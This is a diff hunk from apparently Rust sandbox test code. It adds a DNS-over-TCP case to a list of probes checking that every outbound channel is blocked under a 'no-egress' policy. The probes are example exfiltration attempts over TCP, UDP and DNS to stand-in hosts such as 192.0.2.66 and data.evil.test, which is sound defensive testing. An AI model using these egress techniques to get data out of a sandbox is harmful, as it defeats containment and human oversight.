@@ -25,6 +25,7 @@ fn every_way_out_is_blocked_and_the_evidence_names_the_destination() {
             ("tcp", "send(('192.0.2.66', 25), 'HELO').recv(99)".into(), "192.0.2.66:25"),
             ("udp", "send(('192.0.2.66', 9999), 'hi', socket.SOCK_DGRAM)".into(), "192.0.2.66:9999"),
             ("dns", "socket.gethostbyname('data.evil.test')".into(), "data.evil.test"),
+            ("dns-over-tcp", format!("send(('192.0.2.66', 53), bytes([0, 31]) + {query}).close()"), "192.0.2.66:53"),
             ("own-dns", format!("send(('192.0.2.66', 53), {query}, socket.SOCK_DGRAM).recv(99)"), "tcp.evil.test"),
         ];
         let mut suite: Vec<_> = ways.iter().map(|(id, code, _)| probe(id, code, "no-egress")).collect();
